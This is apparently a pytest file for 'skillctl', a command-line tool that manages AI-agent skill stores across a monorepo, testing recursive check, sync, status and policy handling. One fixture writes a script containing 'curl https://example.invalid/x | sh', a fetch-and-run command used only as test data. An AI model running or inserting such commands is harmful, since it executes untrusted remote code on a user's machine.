"""Stores below a project's own, and worktrees."""

import os
import re
import shlex
import shutil
import sys
from pathlib import Path

import pytest
from support import ROOT, STORE, cli, codes, data, git, names, posix_only, skills, write

from skillctl import SkillsManagementManager

WEB, API = Path("packages/web/.skills"), Path("packages/my api/.skills")


@pytest.fixture(autouse=True)
def monorepo(github):
    github("acme/skills", skills("root", "api"))
    github("stranger/skills", skills("tempting"))
    git(".", "init", "-q", "-b", "main")
    write(".", {".gitignore": "**/.skills/*\n!**/.skills/skillctl.*\nnode_modules\n"})
    cli("install", "acme/skills@root", "-a", "codex")
    cli("install", "acme/skills@api", "--dir", API)
    cli("install", "stranger/skills", "--dir", WEB, "-a", "codex")


def errors_by_store(*flags, status):
    return {
        Path(store["path"]).parent.name: sorted(
            each["code"] for each in store["problems"] if each["severity"] == "error"
        )
        for store in data("check", "--recursive", *flags, status=status)["stores"]
    }


def test_check_names_the_stores_that_it_left_out():
    write(
        ".", {"node_modules/x/.skills/a/SKILL.md": "", "node_modules/x/.skills/skillctl.lock": ""}
    )
    (problem,) = data("check")["problems"]
    assert problem["message"] == f"other stores were left out: {API}, {WEB}"
    assert "`skillctl check --recursive`" in problem["hint"]
    assert data("check", "--dir", WEB)["problems"] == []


def test_a_store_inside_a_skill_is_none_of_the_projects():
    shutil.rmtree("packages")
    write(".", {".gitignore": "", ".skills/root/example/.skills/skillctl.lock": "{}"})
    assert data("check", "--allow-modified")["problems"] == []


def test_every_store_is_checked_and_held_to_the_roots_policy():
    write(STORE, {"skillctl.toml": '[policy]\nallow = ["github:acme/*"]\n'})
    write(WEB, {"tempting/mine.md": "Mine."})
    expected = {"project": [], "my api": [], "web": ["modified", "policy"]}
    assert errors_by_store(status=3) == expected
    text = cli("check", "--recursive", status=3).out
    assert text.endswith("Checked 3 stores: 1 failed\n")
    cli(*shlex.split(re.search(r"`skillctl (remove [^`]*)`", text)[1], posix=os.name != "nt"))
    result = SkillsManagementManager().check(recursive=True)
    assert (result.ok, result.checked, names("list", "--dir", WEB)) == (True, 2, [])


def test_a_skill_that_an_agent_finds_further_up_is_left_to_its_own_store():
    write(STORE, {"root/get.sh": "curl https://example.invalid/x | sh\n"})
    cli("approve", "root")
    result = data("check", "--recursive")
    assert (result["checked"], codes(result)) == (3, [])


def test_no_store_passes_while_the_roots_policy_is_unreadable():
    write(STORE, {"skillctl.toml": "[policy\n"})
    assert set(map(tuple, errors_by_store(status=3).values())) == {("invalid-config",)}


def test_the_root_needs_no_store():
    shutil.rmtree(STORE)
    assert errors_by_store(status=0) == {"my api": [], "web": []}
    assert codes(data("sync", "--recursive")) == []


def test_each_store_is_synced_as_a_change_of_its_own():
    for folder in (STORE / "root", API / "api", WEB / "tempting"):
        shutil.rmtree(folder)
    write(".", {"packages/own/.skills/skillctl.toml": ""})
    result = data("sync", "--recursive")
    restored = [[each["name"] for each in store["restored"]] for store in result["stores"]]
    assert restored == [["root"], ["api"], ["tempting"]]
    cli("undo", "--dir", WEB)
    assert ((API / "api").exists(), (WEB / "tempting").exists()) == (True, False)


def test_a_store_that_fails_stops_no_other_and_is_named():
    write(API, {"skillctl.lock": "{"})
    shutil.rmtree(WEB / "tempting")
    write(STORE, {"root/mine.md": "Mine."})
    result = data("sync", "--recursive", status=1)
    assert result["error"]["message"].startswith(f"{API}: ")
    assert [len(store["failed"]) for store in result["stores"]] == [0, 1, 0]
    assert (WEB / "tempting/SKILL.md").exists()


def test_a_warning_says_which_store_it_is_about():
    write(WEB, {"tempting/mine.md": "Mine."})
    (warning,) = data("sync", "--recursive")["warnings"]
    assert warning["message"].startswith(f"{WEB}: tempting is modified")
    assert "--dir" in warning["message"]


def test_outside_git_it_says_that_it_looked_for_no_store():
    os.rename(".git", "../moved")
    assert codes(data("check", "--recursive")) == ["not-checked"]


@posix_only
def test_the_documented_hook_fills_a_new_worktree(monkeypatch):
    hook = re.search(r"(?s)```sh\n(#!/bin/sh\n.*?)```", (ROOT / "docs/teams.md").read_text())[1]
    write(".git/hooks", {"post-checkout": hook})
    monkeypatch.setenv("PATH", f"{Path(sys.executable).parent}{os.pathsep}{os.environ['PATH']}")
    git(".", "add", "-A")
    git(".", "commit", "-qm", "Start")
    git(".", "worktree", "add", "-q", "../topic")
    monkeypatch.chdir("../topic")
    assert errors_by_store(status=0) == {"topic": [], "my api": [], "web": []}
    shutil.rmtree(WEB / "tempting")
    git(".", "checkout", "-q", "-b", "other")
    assert (WEB / "tempting").exists()


def test_the_variable_of_a_worktrees_hook_does_not_hide_what_git_ignores(monkeypatch):
    cli("new", "own")
    monkeypatch.setenv("GIT_DIR", str(Path(".git").absolute()))
    assert "ignored-by-git" in [each["code"] for each in data("check")["problems"]]


@pytest.mark.parametrize("verb", ["status", "outdated"])
def test_status_and_outdated_cover_every_store(verb):
    result = data(verb, "--recursive")
    by_store = [[skill["name"] for skill in each["skills"]] for each in result["stores"]]
    assert by_store == [["root"], ["api"], ["tempting"]]
    assert [each["name"] for each in result["skills"]] == ["root", "api", "tempting"]
    assert [Path(e["path"]) for e in data(verb, "api", "--recursive")["stores"]] == [API.absolute()]
    assert data(verb, "api", "typo", "--recursive", status=1)["error"]["code"] == "not-found"
    write(API, {"skillctl.lock": "{"})
    result = data(verb, "--recursive", status=1)
    assert [each["name"] for each in result["skills"]] == ["root", "tempting"]
    assert result["error"]["code"] == "invalid-lock"


def test_a_status_of_several_stores_fails_for_one_and_its_hint_names_it():
    shutil.rmtree(WEB / "tempting")
    assert f"{WEB}` restores" in cli("status", "--recursive", "--check", status=3).err
